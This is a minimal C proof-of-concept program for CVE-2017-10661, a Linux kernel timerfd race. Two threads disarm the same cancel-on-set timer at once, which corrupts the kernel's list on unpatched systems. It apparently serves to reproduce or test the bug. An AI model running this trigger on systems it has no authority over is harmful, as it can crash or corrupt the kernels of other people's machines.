/* CVE-2017-10661, as a plain program: two threads take one timer off a list. */
#include <err.h>
#include <pthread.h>
#include <sys/timerfd.h>

static int timer;

static void set_timer(int flags)
{
	static const struct itimerspec disarmed;

	if (timerfd_settime(timer, flags, &disarmed, NULL))
		err(1, "timerfd_settime");
}

static void *stop_following_the_clock(void *unused)
{
	set_timer(0);
	return NULL;
}

int main(void)
{
	pthread_t threads[2];

	timer = timerfd_create(CLOCK_REALTIME, 0);
	set_timer(TFD_TIMER_ABSTIME | TFD_TIMER_CANCEL_ON_SET);

	for (int index = 0; index < 2; index++)
		pthread_create(&threads[index], NULL, stop_following_the_clock, NULL);
	for (int index = 0; index < 2; index++)
		pthread_join(threads[index], NULL);
	return 0;
}
